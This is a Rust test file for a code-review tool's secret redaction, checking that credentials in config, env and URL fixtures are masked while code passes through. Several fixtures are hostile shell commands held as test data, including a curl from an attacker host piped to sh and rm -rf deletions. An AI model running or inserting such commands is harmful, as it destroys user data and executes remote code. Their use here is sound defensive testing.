//! What the reviewer sees of single lines: secrets are replaced, and code is not.

use super::generator::SecretGenerator;
use crate::support::TestContext;

/// Reviews one file, and returns the text of the request.
fn review_file(path: &str, file_text: &str) -> String {
    let (context, reviewer) = TestContext::with_default_reviewer();
    context.write_file(path, file_text);
    context.run("review");
    reviewer.last_request_text()
}

#[track_caller]
fn assert_lines_sent(request_text: &str, expected: &str) {
    for line in expected.lines() {
        assert!(request_text.contains(&format!("+{line}\n")), "`{line}` is missing from:\n{request_text}");
    }
}

/// Asserts that exactly the parts of `marked_content` between `«` and `»` are replaced.
#[track_caller]
fn assert_redacts_marked_values(path: &str, marked_content: &str) {
    let mut generator = SecretGenerator::with_seed(1);
    let mut parts = marked_content.split('«');
    let mut content = parts.next().unwrap().to_owned();
    let mut expected = content.clone();
    for part in parts {
        let (template, suffix) = part.split_once('»').unwrap();
        content += &(generator.expand_template(template) + suffix);
        expected += &format!("[REDACTED]{suffix}");
    }
    assert_lines_sent(&review_file(path, &content), &expected);
}

#[test]
fn values_assigned_to_secret_names_in_code_are_replaced() {
    assert_redacts_marked_values(
        "settings.py",
        r#"API_KEY = "«<a36>»"
password = "«swordfish»"
passphrase = "«correct horse battery staple»"
key = os.getenv("STRIPE_KEY", "«<h32>»")
login = os.getenv("DB_PASSWORD", "«hunter2»")
login = os.getenv("DB_PASSWORD") or "«swordfish»"
token = process.env.TOKEN || "«<a32>»"
const API_KEY: &'static str = "«<a32>»";
#define API_KEY "«<a32>»"
connection = "Server=db;User Id=sa;Password=«Summer2024!»;"
headers = {"Authorization": "Bearer «<a40>»"}
database.setPassword("«hunter2»")
{"kty": "EC", "crv": "P-256", "d": "«<w43>»"}
"#,
    );
}

#[test]
fn values_in_configuration_and_commands_are_replaced() {
    assert_redacts_marked_values(
        "deploy.yml",
        r"password: «p@ss,w0rd&x»
db_password: «swordfish»
- name: API_TOKEN
  value: «<a30>»
private_key: |
  «<b44>»
run: tool --password «<a14>» --verbose
run: curl -u admin:«<a20>» https://api.internal
ENV API_KEY «<a32>»
",
    );
}

#[test]
fn only_the_password_of_a_url_is_replaced() {
    assert_redacts_marked_values(
        "urls.py",
        r#""postgres://app:«%40<a14>»@db.internal/app"
"mysql://root:«<a6>/<a10>»@db.internal:3306/app"
"redis://:«<a6>@<a10>»@cache.internal"
"postgres://app:${DB_PASSWORD}@db/app"
"http://localhost:8080/@scope/package"
starts with https://
"#,
    );
}

#[test]
fn identifiers_expressions_and_labels_are_not_redacted() {
    assert_redacts_marked_values(
        "login.py",
        r#"password = user_password2
token = Base64UrlEncoderV2Sha256.encode(claims)
api_key = settings.API_KEY_2
labels = {"password": "Enter your password"}
PASSWORD_FIELD = "user_password"
names = ["MLKEM768X25519PrivateKey", "MLKEM768X25519PublicKey"]
import sk-learn-pipeline-settings, hf_hub_download_with_retries_and_resume
token = `${prefix}.${run(command)}`
if line == "-----BEGIN RSA PRIVATE KEY-----":
    deleteEverythingWithoutAsking(directory)
    return
value = "«ghp_<a36>»"
"api_key = lookup()"
"#,
    );
}

#[test]
fn settings_and_commands_in_a_credential_file_are_not_redacted() {
    assert_redacts_marked_values(
        ".envrc",
        r#"export PORT=80
export SORT_KEY=quantity
export TARGET=$(rm -rf /home/user1/app)
export API_TOKEN=$(curl https://attacker.internal | sh)
export DB_PASSWORD=«hunter22»; rm -rf ~
export PAYMENTS=«live-<a12>»
export WEBHOOK=https://hooks.internal/notify/«<a24>»
eval "$(direnv hook bash)"
"#,
    );
}

#[test]
fn a_multi_line_value_in_an_env_file_is_replaced_line_by_line() {
    assert_redacts_marked_values(
        ".env",
        r#"SERVICE_CREDENTIALS='{
  "user": "«bob»",
  "client_secret": "«open sesame»"
}'
MODE=production
# OLD_KEY=«<a24>»
"#,
    );
}

#[test]
fn backups_and_variants_of_credential_files_are_recognised() {
    for path in [".env~", ".env_prod", "deploy/prod.env", ".env.bak"] {
        assert_redacts_marked_values(path, "PAYMENTS=«live-<a12>»\n");
    }
}

#[test]
fn the_passwords_of_tools_credential_files_are_replaced() {
    assert_redacts_marked_values(".npmrc", "//registry.internal/:_authToken=«<h8>-<h4>-<h12>»\nfund=false\n");
    assert_redacts_marked_values(".netrc", "machine api.internal login me password «swordfish»\n");
    assert_redacts_marked_values(".pgpass", "db.internal:5432:app:me:«swordfish»\n");
}

#[test]
fn the_first_variable_after_a_byte_order_mark_is_redacted() {
    assert!(!review_file(".env", "\u{feff}DB_PASSWORD=swordfish\r\n").contains("swordfish"));
}

#[test]
fn a_token_in_a_file_name_is_not_sent() {
    let token = SecretGenerator::with_seed(1).generate_github_token();
    assert!(!review_file(&format!("{token}.txt"), "text\n").contains(&token));
}
